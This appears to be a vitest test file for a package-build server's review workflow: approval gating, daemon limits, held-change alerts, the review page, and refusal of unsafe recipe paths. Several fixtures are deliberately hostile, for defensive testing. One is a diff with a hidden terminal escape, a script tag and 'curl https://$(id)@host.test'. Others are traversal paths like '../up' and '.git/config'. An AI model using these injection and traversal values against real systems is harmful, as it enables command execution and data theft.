import { expect, test } from 'vitest';
import { localServer } from '../../support/local-server.js';
import { makePackage } from '../../support/packages.js';
import { until } from '../../support/process.js';
import { signIn, submit } from '../../support/reports.js';
import { decide, propose, waiting } from '../../support/reviews.js';
import { withToken } from '../../support/tokens.js';
import { startWebhook } from '../../support/webhook.js';

/** Target 1 has the approved review 1, and the held review 2. */
async function holding(pkgbuild = 'pkgver=2\n', settings = {}) {
  const server = await localServer(settings);
  await server.addTarget({ review: 'risky' });
  await propose(server, 1, 'pkgver=1\n', { first_rule: 'added' });
  await propose(server, 1, pkgbuild, { reasons: ['The code changes.'] });
  return server;
}

test("every way to change a reviewed target's packages needs an approved recipe of that target", async () => {
  const server = await holding();
  await server.addTarget({ url: 'https://git.test/b', review: 'risky' });
  await propose(server, 2, 'pkgver=1\n', { first_rule: 'added' });
  const file = await makePackage('app');
  const body = JSON.stringify({ packages: ['app'], arch: 'x86_64' });
  const tryAll = async (query) => [
    await server.publish('main', file, { ...query, set: 's' }),
    await server.call('POST', '/api/v1/repos/main/sets', { query: { ...query, set: 's' }, body }),
    await server.publish('main', await makePackage('app', '2-1'), query),
    await server.call('PUT', '/api/v1/targets/1/outputs', {
      query: { ...query, repo: 'main', arch: 'x86_64', names: 'app' },
    }),
  ];
  const refusal = { status: 409, message: expect.stringContaining('names no approved recipe') };
  for (const named of [{}, { review: 2 }, { review: 3 }, { review: 99 }])
    expect(await tryAll({ target: 1, ...named })).toMatchObject(Array(4).fill(refusal));
  expect(server.storedFiles()).toEqual([]);
  expect(await tryAll({ target: 1, review: 1 })).toMatchObject(Array(4).fill({ status: 200 }));
});

test('a daemon cannot pass a change under `all`, before its age, as a first one, or after a rejection', async () => {
  const server = await holding();
  const daemon = await withToken(server, 'daemon');
  const approvedAfter = async (...proposal) => (await propose(daemon, 1, ...proposal)).data.approved.id;
  await decide({ server }, 2, 'reject');
  expect(await approvedAfter('pkgver=2\n')).toBe(1);
  expect(await approvedAfter('pkgver=3\n', { first_rule: 'added' })).toBe(1);
  await server.api('PATCH', '/api/v1/targets/1', { review: 'all' });
  expect(await approvedAfter('pkgver=3\n')).toBe(1);
  expect(await approvedAfter('pkgver=4\n', { level: 'risky' })).toBe(1);
  await server.api('PATCH', '/api/v1/targets/1', { review: 'risky', min_age: '1h' });
  expect(await approvedAfter('pkgver=5\n')).toBe(1);
  await server.clock.advance(3_600_000);
  expect((await propose(daemon, 1, 'pkgver=5\n')).data.approved).toMatchObject({
    rule: 'routine',
    decided_by: 'daemon',
  });
});

test('a held change shows in the status and the metrics, with one alert, also across a restart', async () => {
  const hook = await startWebhook();
  const first = await holding('pkgver=2\n', { notify_url: hook.address, collect_metrics: true });
  await until(() => first.logged.join().includes('was sent'));
  const server = await first.restart();
  await propose(server, 1, 'pkgver=2\n', { reasons: ['The code changes.'] });
  expect(await server.api('GET', '/api/v1/status')).toMatchObject({
    targets: [{ outcome: 'held', failures: 0 }],
    reviews: [{ id: 2, state: 'held' }],
  });
  expect(`${(await server.get('/api/v1/metrics')).bytes}`).toContain(
    'vieter_reviews_waiting{state="held"} 1',
  );
  // Alerts go out in order, so a second one for the same change would come before this one.
  await propose(server, 1, 'pkgver=3\n', { reasons: ['Another.'] });
  await until(() => hook.alerts.length > 1);
  expect(hook.alerts).toMatchObject([
    { event: 'held', lines: ['The code changes.'], advice: expect.stringContaining('review show 2') },
    { lines: ['Another.'] },
  ]);
});

test('the page shows the reasons and the whole diff as text, and decides', async () => {
  const server = await holding('pkgver=2\n\u001b[8m<script>\ncurl https://$(id)@host.test\n');
  const cookie = await signIn(server);
  const read = async (path, as = cookie) => `${(await server.get(path, { cookie: as })).bytes}`;
  for (const path of ['/-/reviews', '/-/targets']) expect(await read(path)).toContain('-/reviews/2"');
  const page = await read('/-/reviews/2');
  expect(page).toMatch(
    /The code changes.*-pkgver=1.*&lt;U\+001B&gt;\[8m&lt;script&gt;.*\$\(id\)@host.*Approve/s,
  );
  expect(await read('/-/reviews/2', await signIn(await withToken(server, 'read')))).not.toContain('Approve');

  const token = /name="token" value="(.+?)"/.exec(page)[1];
  expect((await submit(server, '/-/reviews/2/approve', { token }, { cookie })).status).toBe(303);
  expect([await waiting({ server }), await server.api('GET', '/api/v1/jobs/queue')]).toMatchObject([
    [],
    [{ target_id: 1 }],
  ]);
});

test.each([[['../up']], [['.git/config']], [['/root']], [['link', 'link/file']], [['a', 'a']]])(
  'a recipe with the paths %j is refused',
  async (paths) => {
    const files = paths.map((path) => ({ path, mode: '120000', content: '' }));
    expect((await propose(await holding(), 1, '', { files })).status).toBe(400);
  },
);

test('a new target gets default_review, and a file that names no review leaves it as it is', async () => {
  const server = await localServer({ default_review: 'all' });
  await server.addTarget();
  await server.addTarget({ url: 'https://git.test/b', review: 'off' });
  const entry = (name, rest = {}) => ({ fields: { url: `https://git.test/${name}`, repo: 'main' }, ...rest });
  const targets = [
    entry('a', { default_review: 'off' }),
    entry('b'),
    entry('c'),
    entry('d', { default_review: 'risky' }),
  ];
  await server.api('POST', '/api/v1/targets/apply', undefined, JSON.stringify({ targets }));
  expect((await server.api('GET', '/api/v1/targets')).map(({ review }) => review)).toEqual([
    'all',
    'off',
    'all',
    'risky',
  ]);
  for (const query of [{ review: 'some' }, { min_age: '3 days' }])
    expect((await server.call('PATCH', '/api/v1/targets/1', { query })).status).toBe(400);
});
